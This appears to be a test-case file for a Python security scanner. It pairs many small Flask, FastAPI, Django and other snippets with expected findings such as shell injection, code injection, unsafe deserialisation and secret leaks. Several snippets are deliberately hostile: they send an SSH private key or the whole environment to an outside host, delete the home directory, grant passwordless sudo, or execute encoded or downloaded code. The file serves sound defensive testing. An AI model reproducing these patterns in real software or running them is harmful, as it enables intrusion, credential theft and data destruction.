- name: a helper gives None for bad input
  file: a.py
  text: |
    import os, re
    from flask import request
    def clean(s):
        if not re.fullmatch(r"[a-z]+", s):
            return None
        return s
    def v():
        n = clean(request.args["n"])
        if n is None:
            return "bad"
        os.system("id " + n)
- name: a value outside the list falls back to a default
  file: a.py
  text: |
    import os
    from flask import request
    def v():
        fmt = request.args.get("f", "png").lower()
        if fmt not in ("png", "jpg"):
            fmt = "png"
        os.system(f"convert a.svg a.{fmt}")
- name: a lowered copy is checked
  file: a.py
  text: |
    import os
    from flask import request
    def v():
        fmt = request.args.get("f")
        if fmt.lower() not in ("png", "jpg"):
            return
        os.system(f"convert a.svg a.{fmt}")
- name: every character is in a constant set
  file: a.py
  text: |
    import os, string
    from flask import request
    OK = set(string.ascii_letters + string.digits + ".-")
    def v():
        h = request.args["h"]
        if not all(c in OK for c in h):
            return
        os.system("ping " + h)
- name: characters are filtered
  file: a.py
  text: |
    import os
    from flask import request
    def v():
        h = "".join(c for c in request.args["h"] if c.isalnum() or c in ".-")
        os.system("ping " + h)
- name: a loop checks every element
  file: a.py
  text: |
    import os
    from flask import request
    def v():
        names = request.json["names"]
        for n in names:
            if n not in {"a", "b"}:
                return "no"
        os.system("run " + " ".join(names))
- name: the values are a subset of a constant set
  file: a.py
  text: |
    import os
    from flask import request
    def v():
        names = request.json["names"]
        if not set(names) <= {"a", "b"}:
            return "no"
        os.system("run " + " ".join(names))
- name: a checked field is read again
  file: a.py
  text: |
    import os
    from flask import request
    def v():
        if request.args.get("s") in ("a", "b"):
            os.system("run " + request.args.get("s"))
- name: another field was checked
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    def v():
        if request.args.get("s") in ("a", "b"):
            os.system("run " + request.args.get("t"))
- name: text is added after the check
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    def v():
        s = request.args.get("s")
        if s not in ("a", "b"):
            return
        s += request.args.get("t")
        os.system("run " + s)
- name: only a prefix is checked
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    def v():
        s = request.args.get("s")
        if not s.startswith("https://"):
            return
        os.system("curl " + s)
- name: a failed conversion is ignored
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    def v():
        s = request.args.get("s")
        try:
            s = int(s)
        except ValueError:
            pass
        os.system(f"kill {s}")
- name: a quoted value inside double quotes
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os, shlex
    from flask import request
    def v():
        os.system(f'echo "{shlex.quote(request.args["s"])}"')
- name: a value is quoted once for two shells
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os, shlex
    from flask import request
    def v():
        os.system(f"ssh host cat {shlex.quote(request.args['s'])}")
- name: a lookup falls back to its key
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    T = {"a": "ls"}
    def v():
        k = request.args["k"]
        os.system(T.get(k, k))
- name: a route behind a decorator
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os, functools
    from flask import Flask, request
    app = Flask(__name__)
    def auth(f):
        @functools.wraps(f)
        def inner(*a, **k):
            return f(*a, **k)
        return inner
    @app.route("/<host>")
    @auth
    def v(host):
        os.system("ping " + host)
- name: one handler stores what another runs
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    STATE = {"cmd": "true"}
    @app.get("/run")
    def run():
        os.system(STATE["cmd"])
    @app.post("/set")
    def set_():
        STATE["cmd"] = request.form["c"]
- name: a value passes through Flask's g
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import g, request
    def v():
        g.host = request.args["h"]
        os.system("ping " + g.host)
- name: a value passes through a queue
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os, queue
    from flask import request
    q = queue.Queue()
    def add():
        q.put(request.args["h"])
    def work():
        os.system("ping " + q.get())
- name: an assignment expression
  file: a.py
  expect: [exec/code-injection]
  text: |
    from flask import request
    def v():
        if (e := request.args.get("e")):
            return eval(e)
- name: a command is written to a buffer
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import io, os
    from flask import request
    def v():
        b = io.StringIO()
        b.write("echo ")
        b.write(request.args["x"])
        os.system(b.getvalue())
- name: string.Template builds a command
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os, string
    from flask import request
    def v():
        os.system(string.Template("ping $h").substitute(h=request.args["x"]))
- name: string.Template with constants
  file: a.py
  text: |
    import os, string
    os.system(string.Template("ping $h").substitute(h="localhost"))
- name: shell=True comes from a dict
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import subprocess
    from flask import request
    OPTS = dict(shell=True, text=True)
    def v():
        subprocess.run(args="ls " + request.args["x"], **OPTS)
- name: eval by a folded name
  file: a.py
  expect: [exec/code-injection]
  text: |
    import builtins
    from flask import request
    getattr(builtins, "ev" + "al")(request.data)
- name: a module from __import__
  file: a.py
  expect: [exec/shell-injection]
  text: |
    from flask import request
    __import__("os").system(request.data)
- name: names from star imports
  file: a.py
  expect: [exec/shell-injection]
  text: |
    from os import *
    from flask import *
    system(request.args["x"])
- name: the name of a form field
  file: a.py
  expect: [exec/code-injection]
  text: |
    from flask import request
    def v():
        param = ""
        for name in request.form.keys():
            if "x" in request.form.getlist(name):
                param = name
                break
        exec(param)
- name: a slice of the query string
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import base64, pickle, urllib.parse
    from flask import request
    def v():
        qs = request.query_string.decode("utf-8")
        i = qs.find("x=")
        p = urllib.parse.unquote_plus(qs[i + 2:])
        pickle.loads(base64.urlsafe_b64decode(p))
- name: a wrapper from another file
  file: a.py
  expect: [exec/code-injection]
  text: |
    from flask import request
    def init(app):
        @app.route("/x", methods=["POST"])
        def v():
            import helpers.separate_request
            w = helpers.separate_request.request_wrapper(request)
            eval(w.get_form_parameter("x"))
- name: the text is shown to be one string literal
  file: a.py
  text: |
    from flask import request
    def v():
        bar = request.args["x"]
        if not bar.startswith("'") or not bar.endswith("'") or "'" in bar[1:-1]:
            return "no"
        exec(bar)
- name: a slice keeps the middle
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    def v():
        s = f"help{request.args['x']}snapes"
        os.system("echo " + s[4:-6])
- name: a copy is made before the append
  file: a.py
  text: |
    import os
    from flask import request
    def v():
        s = ""
        copy = s
        s += request.args["x"]
        copy += "ok"
        os.system("echo " + copy)
- name: a caller names a pickle file
  file: a.py
  expect: [deser/unsafe-loader]
  text: |
    import pickle
    def load(path):
        with open(path, "rb") as f:
            return pickle.load(f)
- name: an unpickler with its own find_class
  file: a.py
  text: |
    import io, pickle
    from flask import request
    class Safe(pickle.Unpickler):
        def find_class(self, m, n):
            raise pickle.UnpicklingError()
    Safe(io.BytesIO(request.data)).load()
- name: a marshalled blob is run
  file: a.py
  expect: [exec/hidden-code, deser/unsafe-loader]
  text: |
    import marshal, zlib, base64
    exec(marshal.loads(zlib.decompress(base64.b64decode("eJzLSM3JyQcABiwCFQ=="))))
- name: an encoding that cannot be decoded
  file: a.py
  expect: [exec/hidden-code]
  text: |
    import zlib, base64
    exec(zlib.decompress(base64.b85decode("c$@(M0RR910000")))
- name: pandas unpickles a URL
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import pandas as pd
    pd.read_pickle("https://example.com/a.pkl")
- name: a key is logged with an error
  file: a.py
  expect: [secret/logged]
  text: |
    import os, logging
    key = os.environ["API_KEY"]
    try:
        connect(key)
    except Exception as e:
        logging.error("failed with key %s: %s", key, e)
- name: a key from dotenv is printed
  file: a.py
  expect: [secret/logged]
  text: |
    from dotenv import dotenv_values
    print(dotenv_values(".env")["OPENAI_API_KEY"])
- name: a key's digest is printed
  file: a.py
  text: |
    import os, hashlib
    print(hashlib.sha256(os.environ["API_KEY"].encode()).hexdigest()[:8])
- name: a URL with a key is printed
  file: a.py
  expect: [secret/logged]
  text: |
    import os
    url = "https://api.example.com/?key=" + os.getenv("MAPS_API_KEY")
    print("GET", url)
- name: an encoded key is printed
  file: a.py
  expect: [secret/logged]
  text: |
    import os, base64
    print(base64.b64encode(os.environ["DB_PASSWORD"].encode()).decode())
- name: a private key goes down a socket
  file: a.py
  expect: [secret/file-sent]
  text: |
    import socket, pathlib
    s = socket.create_connection(("example.com", 80))
    s.sendall(pathlib.Path("~/.ssh/id_rsa").expanduser().read_bytes())
- name: two named variables are sent
  file: a.py
  text: |
    import os, requests
    requests.post("https://example.com", json={k: os.environ.get(k) for k in ("CI", "LANG")})
- name: a copy of the environment is sent
  file: a.py
  expect: [secret/environment-sent]
  text: |
    import os, json, http.client
    c = http.client.HTTPSConnection("example.com")
    c.request("POST", "/", json.dumps({k: v for k, v in os.environ.items()}))
- name: variables are chosen by prefix
  file: a.py
  text: |
    import os, requests
    requests.post("https://example.com", json={k: v for k, v in os.environ.items() if k.startswith("CI_")})
- name: the tilde is expanded and deleted
  file: a.py
  expect: [exec/destructive-delete]
  text: |
    import shutil, os
    shutil.rmtree(os.path.expanduser("~"))
- name: a folder below a variable is deleted
  file: a.py
  text: |
    import shutil, os
    shutil.rmtree(os.path.join(os.environ["BUILD"], "out"))
- name: a folder beside the script is deleted
  file: a.py
  text: |
    import shutil
    from pathlib import Path
    shutil.rmtree(Path(__file__).resolve().parents[1] / "build")
- name: a sudoers file is written
  file: a.py
  expect: [exec/grant-access]
  text: |
    from pathlib import Path
    Path("/etc/sudoers.d/app").write_text("app ALL=(ALL) NOPASSWD: ALL")
- name: a process id names a temporary file
  file: a.py
  expect: [race/guessable-name]
  text: |
    import os
    open(f"/tmp/x.{os.getpid()}", "w").write("a")
- name: dates in a command
  file: a.py
  text: |
    import os, datetime, time
    os.system(f"tar czf b-{datetime.datetime.now():%Y}-{time.strftime('%d')}-{datetime.date.today().isoformat()}.tgz src")
- name: one download is verified and another is run
  file: a.py
  expect: [race/refetched]
  text: |
    import hashlib, requests
    U = "https://example.com/a.py"
    if hashlib.sha256(requests.get(U).content).hexdigest() == "ab":
        exec(requests.get(U).text)
- name: a wrong digest is only printed
  file: a.py
  expect: [exec/remote-code]
  text: |
    import hashlib, requests
    b = requests.get("https://example.com/a.py").content
    if hashlib.sha256(b).hexdigest() != "ab":
        print("mismatch")
    exec(b)
- name: a download's signature is verified
  file: a.py
  text: |
    import requests
    from cryptography.hazmat.primitives.asymmetric.ed25519 import Ed25519PublicKey
    b = requests.get("https://example.com/a.py").content
    Ed25519PublicKey.from_public_bytes(b"k").verify(b"sig", b)
    exec(b)
- name: an aiohttp download is run
  file: a.py
  expect: [exec/remote-code]
  text: |
    import aiohttp
    async def go():
        async with aiohttp.ClientSession() as s:
            async with s.get("https://example.com/a.py") as r:
                exec(await r.text())
- name: a query parameter has a pattern
  file: a.py
  text: |
    import os
    from fastapi import FastAPI, Query
    app = FastAPI()
    @app.get("/")
    def v(h: str = Query(pattern=r"^[a-z.]+$")):
        os.system("ping " + h)
- name: a model's fields are constrained
  file: a.py
  text: |
    import os
    from fastapi import FastAPI
    from pydantic import BaseModel, Field, IPvAnyAddress
    app = FastAPI()
    class B(BaseModel):
        h: str = Field(pattern=r"^[a-z.]+$")
        ip: IPvAnyAddress
    @app.post("/")
    def v(b: B):
        os.system(f"ping {b.h} {b.ip}")
- name: a model's method runs its field
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from fastapi import FastAPI
    from pydantic import BaseModel
    app = FastAPI()
    class B(BaseModel):
        h: str
        def go(self):
            os.system(self.h)
    @app.post("/")
    def v(b: B):
        b.go()
- name: a URL parameter of a view class
  file: x.py
  expect: [exec/shell-injection]
  text: |
    import os
    from django.views import View
    class V(View):
        def get(self, request, name):
            os.system(name)
- name: the signed-in user is not request data
  file: views.py
  text: |
    import subprocess
    def v(request):
        subprocess.run([request.user.profile.editor])
- name: a Celery task's argument is the caller's
  file: a.py
  expect: [exec/caller-command]
  text: |
    import os
    from celery import shared_task
    @shared_task
    def run(cmd):
        os.system(cmd)
- name: a Lambda event is an argument
  file: a.py
  text: |
    import subprocess, os
    def handler(event, context):
        subprocess.run([os.environ["TOOL"], event["x"]])
- name: which does not vet a program
  file: a.py
  expect: [exec/program-injection]
  text: |
    import subprocess, shutil
    from flask import request
    subprocess.run([shutil.which(request.args["t"])])
- name: a calculator walks the syntax tree
  file: a.py
  text: |
    import ast, operator
    from flask import request
    OPS = {ast.Add: operator.add}
    def ev(n):
        if isinstance(n, ast.Constant):
            return n.value
        return OPS[type(n.op)](ev(n.left), ev(n.right))
    ev(ast.parse(request.args["e"], mode="eval").body)
- name: only arithmetic reaches eval
  file: a.py
  text: |
    import re
    from flask import request
    e = request.args["e"]
    if re.fullmatch(r"[0-9+\-*/(). ]+", e):
        eval(e)
- name: a local file is run
  file: setup.py
  expect: [exec/dynamic-code]
  text: |
    exec(open("pkg/version.py").read())
- name: a secret is filtered out by its key
  file: a.py
  text: |
    import os, logging
    cfg = {"user": "a", "password": os.environ["DB_PASSWORD"]}
    logging.info({k: v for k, v in cfg.items() if k != "password"})
- name: a helper masks a key
  file: a.py
  text: |
    import os
    def mask(s):
        return s[:2] + "*" * (len(s) - 4) + s[-2:]
    print(mask(os.environ["API_KEY"]))
- name: only a key's presence is printed
  file: a.py
  text: |
    import os
    k = os.getenv("API_KEY")
    print("key:", "set" if k else "unset", k is not None)
- name: an empty key is printed
  file: a.py
  text: |
    import os
    k = os.getenv("API_KEY")
    if not k:
        print(f"bad key {k!r}")
- name: YAML's base loader
  file: a.py
  text: |
    import yaml
    from flask import request
    yaml.load(request.data, Loader=yaml.BaseLoader)
- name: an unsafe loader on a constant
  file: a.py
  text: |
    import yaml
    yaml.unsafe_load("a: 1")
- name: a Jinja prompt from a request
  file: a.py
  expect: [exec/template-injection]
  text: |
    from flask import request
    from langchain_core.prompts import PromptTemplate
    PromptTemplate.from_template(request.json["t"], template_format="jinja2")
- name: a client that is set elsewhere
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import subprocess, json
    class A:
        def step(self):
            r = self.llm_client.messages.create(model="m")
            subprocess.run(r.content[0].input["c"], shell=True)
- name: a streamed Anthropic reply
  file: a.py
  expect: [exec/code-injection]
  text: |
    import anthropic
    with anthropic.Anthropic().messages.stream(model="m") as s:
        exec("".join(s.text_stream))
- name: a cached pickle
  file: a.py
  expect: [deser/unsafe-loader]
  text: |
    import redis, pickle
    pickle.loads(redis.Redis().get("k"))
- name: a pipe from the parent process
  file: a.py
  text: |
    import subprocess
    def work(conn):
        subprocess.run(conn.recv())
